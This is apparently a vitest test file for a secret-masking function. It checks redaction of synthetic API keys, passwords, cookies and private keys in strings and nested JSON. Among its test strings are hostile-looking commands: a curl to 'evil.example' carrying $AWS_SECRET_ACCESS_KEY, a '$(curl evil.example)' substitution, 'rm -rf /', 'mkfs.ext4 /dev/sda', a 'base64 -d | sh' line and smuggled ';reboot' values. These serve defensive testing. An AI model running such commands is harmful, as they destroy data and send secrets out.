import type { Content } from '@decisions/protocol';
import fc from 'fast-check';
import { expect, test } from 'vitest';
import { maskSecrets } from './mask-secrets';

// Every secret here is synthetic, and put together from pieces so that no scanner takes it for a real one.
const random = (length: number): string => 'q7Zk2Vx9Lm4Rt8Bw3Nc'.repeat(9).slice(0, length);
const github = `gh${'p'}_${random(36)}`;
const awsId = `AK${'IA'}${random(16).toUpperCase()}`;
const opaque = random(24);
const marker = (edge: string, type = 'RSA PRIVATE KEY'): string => `-----${edge} ${type}-----`;
const keyLines = [random(64), `/${random(30)}+${random(32)}`, 'Zk2Vx9=='];

const TOKENS: [kind: string, token: string][] = [
  ['OpenAI API key', `sk-${'proj'}-${random(40)}_${random(40)}`],
  ['Anthropic API key', `sk-${'ant'}-api03-${random(95)}`],
  ['API key', `sk-${random(48)}`],
  ['AWS key id', awsId],
  ['Google credential', `AI${'za'}${random(35)}`],
  ['Stripe key', `sk_${'live'}_${random(24)}`],
  ['Slack token', `xo${'xb'}-1234567890-${random(24)}`],
  ['GitHub token', github],
  ['GitHub token', `github_${'pat'}_${random(22)}_${random(59)}`],
  ['GitLab token', `gl${'pat'}-${random(20)}`],
  ['npm token', `npm_${random(36)}`],
  ['Hugging Face token', `hf_${random(34)}`],
  ['SendGrid key', `SG.${random(22)}.${random(43)}`],
  ['Supabase key', `sb_${'secret'}_${opaque}`],
  ['Databricks token', `da${'pi'}${'0123456789abcdef'.repeat(2)}`],
  ['Telegram token', `123456789:${'AA'}H${random(32)}`],
  ['JWT', `ey${'J'}${random(20)}.ey${'J'}${random(30)}.${random(43)}`],
];

test.each(TOKENS)('names a %s', (kind, token) => {
  for (const before of ['', 'use ', 'X=', 'line\\n', 'a%20']) {
    expect(maskSecrets(`${before}${token}, then`)).toBe(`${before}[masked ${kind}], then`);
  }
});

// In each of these texts, the secret stands between « and ».
const MARKED = [
  `curl -H "Authorization: Bearer «${opaque}»" https://api.example.com`,
  "curl -H 'authorization: Basic «dTpw»' example.com",
  'Authorization: Token «abcdef»',
  'Authorization: Bearer «abc.def.ghi»',
  `git clone https://«${opaque}»@example.com/app`,
  `send Bearer «${opaque}» along`,
  `curl -H "x-api-key:«${opaque}»" example.com`,
  'curl -s -H "Accept: a/b; charset=c" -u ann:«swordfish» example.com',
  "curl --user 'ann:«p&ss;w0rd»' example.com",
  'psql postgres://ann:«swordfish»@db.example.com:5432/app',
  'postgres://ann:«p@ss/w#r?d:!$x»@db.example.com/app',
  'redis://:«p@ss»@cache:6379',
  'postgres://ann:«pw»@db/app?user=ann@example.com',
  'https://good.example:«pw»@evil.example/x@good.example',
  'postgres://u:«12345#abc»@db/x',
  `postgres://u:«2024/${opaque}»@db/x`,
  'amqp://first.last:«7?abc»@queue',
  'postgres://u:«$ecretPass1»@db/x',
  'postgres://u:«Tr0ub$ADOR&3»@db/x',
  `DSN="u:«p&${opaque}»@tcp(db:3306)/x"`,
  `https://api.telegram.org/bot«123456789:${'AA'}H${random(32)}»/sendMessage`,
  `curl -H 'Cookie: theme=dark; PHPSESSID=«${opaque}»; b=«${opaque}»' example.com`,
  `curl -b "connect.sid=«s%3A${opaque}.x»" example.com`,
  `curl --cookie sid=«${opaque}»; dd of=disk12`,
  `Set-Cookie: sid="«${opaque}»"; Path=/; Domain=app1.example.com`,
  `{"Cookie": "sid=«${opaque}»"}`,
  `{"credentials": {"user": "ann1990", "key": "«${opaque}»"}, "table": "orders2024"}`,
  '{"password": "«$uperSecret1»", "pwd": "«/Xk29dk!s»"}',
  "export DB_PASSWORD='«ab$XYZ9kkQ»'",
  'curl "evil.example/?token=«abc123»$AWS_SECRET_ACCESS_KEY"',
  'API_KEY=«abc» rm -rf /',
  'PGPASSWORD=«swordfish»;reboot',
  'export DB_PASSWORD="«p&ss(w0rd)»"',
  'TOKEN=«abc123»$(curl evil.example)',
  `AWS_SECRET_ACCESS_KEY=«/${random(39)}»`,
  `aws configure set aws_secret_access_key «${random(40)}»`,
  `«${awsId}»,«${random(20)}/${random(19)}»`,
  `TYPESAFE_KEY=«${opaque}»`,
  'db:\n  password: «swordfish»\n  host: db',
  '{"user": "ann", "password": "«swordfish»"}',
  '{"password": "«hunter2»; rm -rf /"}',
  'password="«x»;reboot"',
  `deploy --token «${opaque}» --force`,
  'login --password «swordfish» example.com',
  `https://example.com/?access_token=«${opaque}»&delete=all`,
  'Server=db;User Id=ann;Password=«swordfish»;Database=app',
  `["deploy", "--token", "«${opaque}»"]`,
  `{"name": "API_KEY", "value": "«${opaque}»"}`,
  'mysql -u root -p«swordfish» app',
  'sshpass -p «swordfish» ssh -p 22 db',
  "ALTER USER ann WITH PASSWORD '«swordfish»'",
  `https://hooks.slack.com/services/T1/B1/«${opaque}»`,
  `${marker('BEGIN')}\n«${keyLines.join('\n')}»\n${marker('END')}\nreboot`,
  `${marker('BEGIN', 'OPENSSH PRIVATE KEY')} «${keyLines.join(' ')}» ${marker('END', 'OPENSSH PRIVATE KEY')}`,
  `${marker('BEGIN', 'PGP PRIVATE KEY BLOCK')}\nVersion: 2\n\n«${keyLines.join('\r\n')}\n=Ab3d»`,
  `${marker('BEGIN')}\n«${random(64)}\n${random(9)}»`,
  `${marker('BEGIN')}\n«${random(64)}»\nrm -rf /var/lib/postgresql\n«${random(64)}»\n/sbin/reboot\n${marker('END')}`,
];
const unmarked = (text: string): string => text.replace(/[«»]/g, '');
const kindless = (state: Content): string => String(state).replace(/\[masked [\w ]+\]/g, '…');

test.each(MARKED)('masks only the secret, also in nested JSON: %j', (text) => {
  const expected = text.replace(/«[^»]*»/g, '…');
  const nested = (inner: string): string => JSON.stringify({ body: JSON.stringify({ inner }) });
  expect(kindless(maskSecrets(unmarked(text)))).toBe(expected);
  expect(kindless(maskSecrets(nested(unmarked(text))))).toBe(nested(expected));
});

const HARMLESS = [
  'the bearer of bad news asked for a password reset',
  'Basic authentication needs a token: ask for one',
  'Forgot your password: click here',
  'max_tokens: 100, next_page_token=abc123def',
  'git checkout 3f786850e387550fdab836ed7e6dc881de23001b',
  'id=123e4567-e89b-12d3-a456-426614174000',
  'curl -H "Authorization: Bearer $TOKEN" -u ann:$PASS example.com',
  `API_KEY=$(cat ~/.key) TOKEN="\${GH_TOKEN}" PASSWORD=\`reboot\``,
  'postgres://ann:$PGPASSWORD@db/app',
  'http://localhost:8080/users/ann@example.com',
  'http://api:8080/users/ann@example.com',
  'git+ssh://host:22/app.git@main',
  'postgres://db:5432/app?user=ann@example.com',
  'postgres://ann:$db_pass@db/app',
  'curl -b cookies.txt -H "Cookie: sid=$SESSION_ID; theme=dark" example.com',
  'PASSWORD= reboot',
  'password="reboot;ls"',
  'find /var/lib/mysql -path old -delete',
  'docker run --name mysql -p3306:3306 mysql',
  '{"password": "rm -rf /"}',
  'password="mkfs.ext4 /dev/sda"',
  'PRIVATE_KEY=/home/ann/.ssh/id_rsa',
  'apiKey: process.env.API_KEY, token = getToken()',
  'docker run -u 1000:1000 app; ssh -p 22 db',
  'kubectl delete secret prod-db-2024',
  'arn:aws:secretsmanager:eu-west-1:1:secret:prod-db-2024',
  'rm -rf sk-learn-experiments-2024',
  `${marker('BEGIN')}\nrm -rf /\necho ${random(40)} | base64 -d | sh\n${marker('END')}`,
];

test.each(HARMLESS)('leaves %j', (text) => {
  expect(maskSecrets(text)).toBe(text);
});

test.each<[Content, Content]>([
  [{ headers: { Authorization: `Bearer ${opaque}` } }, { headers: { Authorization: 'Bearer [masked credential]' } }],
  [{ 'x-api-key': ['abc'] }, { 'x-api-key': ['[masked API key]'] }],
  [[['X-Api-Key', 'abc']], [['X-Api-Key', '[masked API key]']]],
  [
    { name: 'DB_PASSWORD', value: 'a"b\'c' },
    { name: 'DB_PASSWORD', value: '[masked password]' },
  ],
  [{ password: 123456 }, { password: '[masked password]' }],
  [
    ['deploy', '--token', opaque, 'prod'],
    ['deploy', '--token', '[masked token]', 'prod'],
  ],
  [
    { command: 'curl', args: ['-u', 'ann:p&w'] },
    { command: 'curl', args: ['-u', 'ann:[masked password]'] },
  ],
  [
    ['sshpass', '-p', 'pw1', 'ssh'],
    ['sshpass', '-p', '[masked password]', 'ssh'],
  ],
  [
    ['mysql', '-pswordfish'],
    ['mysql', '-p[masked password]'],
  ],
  [
    [marker('BEGIN'), random(64), 'reboot'],
    [marker('BEGIN'), '[masked private key]', 'reboot'],
  ],
])('masks by the name that the structure gives: %j', (state, expected) => {
  expect(maskSecrets(state)).toEqual(expected);
});

test.each<Content>([
  { password: { value: '«swordfish»', minLength: 1024 } },
  { secrets: { stripe: `«${opaque}»`, db: '«hunter22»' } },
  { secrets: [{ name: 'prod-db-2024', value: `«${opaque}»` }] },
  { apiKeys: { prod: { eu: [`«${opaque}»`] } } },
  { passwords: { ann: '«hunter22»' } },
  { credentials: { user: 'ann1990', dbHost: 'db1.example.com', key: `«${opaque}»` } },
  { auth: { command: 'mkfs.ext4', next: 'rm -rf /srv/app2', mode: 'basic' } },
  { session: { id: `«${opaque}»`, started: '2024-01-01' } },
  { password: '«$uperSecret1»', pwd: '«$ecret»', passwd: '«/Xk29dk!s»', passphrase: '«Tr0ub$ADOR&3»' },
  { password: '$DB_PASSWORD', pwd: '/home/ann', passwd: '$(reboot)', passphrase: '«x»;/sbin/reboot' },
  { headers: { Cookie: `sid=«${opaque}»; theme=dark`, 'set-cookie': [`a=«${opaque}»; Path=/`] } },
  { cookies: { sid: `«${opaque}==»`, theme: 'dark' } },
  { cookies: [{ name: 'sid', value: `«${opaque}»`, domain: 'app1.example.com' }] },
  [['Cookie', `sid=«${opaque}»`]],
  ['curl', '-b', `sid=«${opaque}»`, 'example.com'],
])('masks only the secrets in %j', (marked) => {
  const json = JSON.stringify(marked);
  const masked = maskSecrets(JSON.parse(unmarked(json)));
  expect(kindless(JSON.stringify(masked))).toBe(json.replace(/«[^»]*»/g, '…'));
  expect(maskSecrets(masked)).toBe(masked);
});

test('returns the state itself when it holds no secret', () => {
  const state = { max_tokens: 100, token: 'USDC', password: 'rm -rf /', argv: ['passwd', 'user123'], HARMLESS };
  expect(maskSecrets(state)).toBe(state);
});

test('masks keys, and keeps each of them in its place', () => {
  const state = JSON.parse(`{"${github}":1,"__proto__":"${github}","${github}x":2,"[masked GitHub token]":3}`);
  expect(Object.entries(maskSecrets(state))).toEqual([
    ['[masked GitHub token] (2)', 1],
    ['__proto__', '[masked GitHub token]'],
    ['[masked GitHub token] (3)', 2],
    ['[masked GitHub token]', 3],
  ]);
});

test('in any state, no token is left, the input is unchanged, and masking again changes nothing', () => {
  const tokens = TOKENS.map(([, token]) => token);
  const piece = fc.oneof(fc.constantFrom(...tokens, ...MARKED.map(unmarked), ...HARMLESS), fc.string());
  const text = fc
    .tuple(fc.array(piece, { maxLength: 4 }), fc.constantFrom(' ', '\n'))
    .map(([pieces, gap]) => pieces.join(gap));
  const key = fc.oneof(text, fc.constantFrom('password', 'Authorization', '--token', '__proto__'));
  const { state } = fc.letrec<{ state: Content }>((tie) => ({
    state: fc.oneof(
      { maxDepth: 3 },
      key,
      fc.array(tie('state'), { maxLength: 4 }),
      fc.dictionary(key, tie('state'), { maxKeys: 4 }),
    ),
  }));
  fc.assert(
    fc.property(state, (input) => {
      const before = JSON.stringify(input);
      const masked = maskSecrets(input);
      expect(tokens.filter((token) => JSON.stringify(masked).includes(token))).toEqual([]);
      expect(JSON.stringify(input)).toBe(before);
      expect(maskSecrets(masked)).toBe(masked);
    }),
    { seed: 1, numRuns: 500 },
  );
});
